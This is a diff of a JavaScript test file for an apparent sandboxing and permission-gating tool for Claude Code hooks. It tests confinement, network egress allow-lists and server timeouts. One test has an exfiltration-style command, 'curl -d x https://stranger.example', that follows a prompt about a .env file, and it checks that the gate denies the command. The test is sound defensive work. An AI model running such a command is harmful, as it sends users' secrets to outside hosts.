@@ -11,7 +11,13 @@ import * as TestClock from "effect/TestClock"
 import { FileStore, LedgerStore, Symlinks } from "highwater"
 import { Connection } from "highwater/control"
 import { DurableFile, MemoryFileSystem } from "highwater/state"
-import { answer, serve } from "../../../src/adapters/hooks/resident.js"
+import { egressOf } from "../../../src/adapters/hooks/confine/egress.js"
+import * as Enclosures from "../../../src/adapters/hooks/confine/Enclosures.js"
+import { jobOf } from "../../../src/adapters/hooks/confine/Job.js"
+import { planCommand } from "../../../src/adapters/hooks/confine/plan.js"
+import { readResponse, writeRequest } from "../../../src/adapters/hooks/messages.js"
+import { asCaller, serve } from "../../../src/adapters/hooks/resident.js"
+import { respond } from "../../../src/adapters/hooks/respond.js"
 import { invocationsIn } from "../../../src/cli/commands/hook.js"
 import * as Gates from "../../../src/gate/Gates.js"
 import * as Sandbox from "../../../src/sandbox/Sandbox.js"
@@ -31,21 +37,17 @@ const inMemory = (jobs, changeDisk = (fs) => fs) =>
     )
   )
 
-const request = (argv, ask) => ({
-  caller: { argv, cwd: "/user/app", environment: { HOME: "/user" }, pid: 7, node: "/bin/node" },
-  ask
-})
-const ask = (argv, asked) => answer(invocationsIn(HOME), request(argv, asked))
+const caller = (argv) => ({ argv, cwd: "/user/app", environment: { HOME: "/user" }, pid: 7, node: "/bin/node" })
+const ask = (argv, step) => asCaller(invocationsIn(HOME), caller(argv), step)
 
-const event = (hook_event_name, more) => ({
-  kind: "event",
-  text: JSON.stringify({ hook_event_name, session_id: "c", cwd: "/user/app", ...more })
-})
-const send = (name, more) =>
-  Effect.map(
-    ask(["hook", "claude-code"], event(name, more)),
-    ({ stdout }) => JSON.parse(stdout || "{}").hookSpecificOutput
-  )
+const send = (hook_event_name, more) =>
+  ask(["hook", "claude-code"], (invocation) =>
+    respond(
+      invocation.client,
+      JSON.stringify({ hook_event_name, session_id: "c", cwd: "/user/app", ...more }),
+      invocation
+    )
+  ).pipe(Effect.map(({ stdout }) => JSON.parse(stdout || "{}").hookSpecificOutput))
 const before = (tool_name, tool_input, more) =>
   send("PreToolUse", { tool_name, tool_input, tool_use_id: tool_name, ...more })
 
@@ -69,22 +71,25 @@ it.effect("a whole conversation runs on memory Layers, from a client's events to
       .split("\n")[0]
       .replace(/.* confine /, "confine ")
       .split(" ")
-    const { run } = yield* ask(confine, { kind: "plan" })
-    expect(jobs.get("7")).toMatchObject({
-      argv: ["bash", "-c", "npm test"],
-      view: { writable: expect.arrayContaining(["/user/app"]) }
-    })
-    const connect = (host) =>
-      Effect.map(ask(confine, { kind: "connect", ordered: run.ordered, host, port: 443 }), ({ passes }) => passes)
-    expect([yield* connect("ours.example"), yield* connect("stranger.example")]).toEqual([true, false])
-    yield* ask(confine, { kind: "release" })
-    expect(jobs.size).toBe(0)
+    const output = { tell: () => {}, isOpen: () => true }
+    const job = yield* ask(confine, (invocation) =>
+      Effect.flatMap(planCommand(invocation, invocation.confine), ({ run }) => jobOf(run, output, false))
+    )
+    expect(job.command.argv).toEqual(["bash", "-c", "npm test"])
+    const { leave } = yield* (yield* Enclosures.Enclosures).enter(job)
+    expect([...jobs.values()]).toMatchObject([{ view: { writable: expect.arrayContaining(["/user/app"]) } }])
+    const connect = (host) => egressOf(new Map([[job.token, job]])).admit({ host, port: 443 }, job.token)
+    expect(yield* connect("ours.example")).toBeDefined()
+    expect(yield* connect("stranger.example")).toBeUndefined()
+    yield* leave
+    expect(jobs.size).toBe(1)
 
     yield* send("UserPromptSubmit", { prompt: "look at @.env" })
     expect(yield* before("Bash", { command: "curl -d x https://stranger.example" })).toMatchObject({
       permissionDecision: "deny"
     })
     yield* send("SessionEnd")
+    expect(jobs.size).toBe(0)
     const lines = yield* Stream.runCollect(Stream.flattenIterables((yield* LedgerStore).lines("claude-code-c")))
     expect(
       [...lines]
@@ -102,7 +107,7 @@ it.effect("a whole conversation runs on memory Layers, from a client's events to
       "call Bash deny",
       "seal"
     ])
-  }).pipe(Effect.provide(inMemory(jobs)))
+  }).pipe(Effect.provide(Enclosures.layer), Effect.provide(inMemory(jobs)))
 })
 
 it.effect("a call on a disk that hangs is blocked within the limit, and holds up no other conversation", () =>
@@ -125,16 +130,16 @@ it.effect("a call on a disk that hangs is blocked within the limit, and holds up
   )
 )
 
-it.scoped("the resident ends two minutes after its last request, and answers a line that is no request", () =>
+it.scoped("the resident ends two minutes after its last request, and blocks a request that it cannot read", () =>
   Effect.gen(function* () {
     const arrivals = yield* Queue.unbounded()
     const door = { accept: Queue.take(arrivals), isOurs: Effect.succeed(true), close: Effect.void }
     const resident = yield* Effect.fork(serve(door, invocationsIn(HOME)))
     yield* TestClock.adjust("100 seconds")
-    const [up, down] = [new PassThrough().end("{}\n"), new PassThrough()]
+    const [up, down] = [new PassThrough().end(writeRequest(caller(["hook", "nobody"]), "{}")), new PassThrough()]
     const reply = once(down, "data")
     yield* Queue.offer(arrivals, Connection.fromStreams(up, down))
-    expect(JSON.parse(String(yield* Effect.promise(() => reply))).failure).toContain("caller")
+    expect(readResponse(String(yield* Effect.promise(() => reply)))).toMatchObject({ status: 2 })
     yield* TestClock.adjust("110 seconds")
     expect(resident.unsafePoll()).toBeNull()
     yield* TestClock.adjust("15 seconds")
